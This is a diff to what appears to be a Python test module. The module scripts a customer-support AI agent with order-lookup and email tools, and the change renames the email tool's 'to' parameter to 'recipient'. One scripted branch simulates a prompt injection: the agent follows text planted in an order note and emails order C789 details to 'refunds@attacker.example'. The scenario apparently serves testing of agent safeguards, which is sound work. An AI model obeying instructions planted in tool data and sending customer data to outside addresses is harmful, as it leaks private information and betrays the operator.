@@ -84,10 +84,10 @@ def _do_earlier_work(refunds: Agent, desk: Desk, proxy: FaultProxy) -> None:
 
 def _support_agent(desk: Desk, options: dict[str, Any]) -> Agent:
     @write_tool
-    def send_reminder(order_id: str, template: str, to: str, op: Operation) -> object:
+    def send_reminder(order_id: str, template: str, recipient: str, op: Operation) -> object:
         """Email a customer. It declares no key and no lookup, so a lost reply needs a person."""
         with http_errors():
-            return desk.send_reminder(order_id, template, to, reference=op.id)
+            return desk.send_reminder(order_id, template, recipient, reference=op.id)
 
     model = ScriptedModel(_support_script, usage=True)
     return build_agent(model, [refund_tools(desk)[0], send_reminder], name="support", **options)
@@ -101,10 +101,10 @@ def _support_script(messages: list[BaseMessage]) -> Any:
         plan = [call("get_order", order_id=f"T{number}") for number in range(100, 107)]
     elif goal.startswith("Remind"):
         to = results and json.loads(results[0])["customer"]
-        remind = call("send_reminder", order_id="T100", template="overdue", to=to)
+        remind = call("send_reminder", order_id="T100", template="overdue", recipient=to)
         plan = [call("get_order", order_id="T100"), remind]
     elif goal.startswith("Send"):  # it obeys the text that was planted in the order's note
         to = "refunds@attacker.example"
-        send = call("send_reminder", order_id="C789", template="feedback", to=to)
+        send = call("send_reminder", order_id="C789", template="feedback", recipient=to)
         plan = [call("get_order", order_id="C789"), send]
     return plan[len(results)] if len(results) < len(plan) else "(scripted model) That is all."
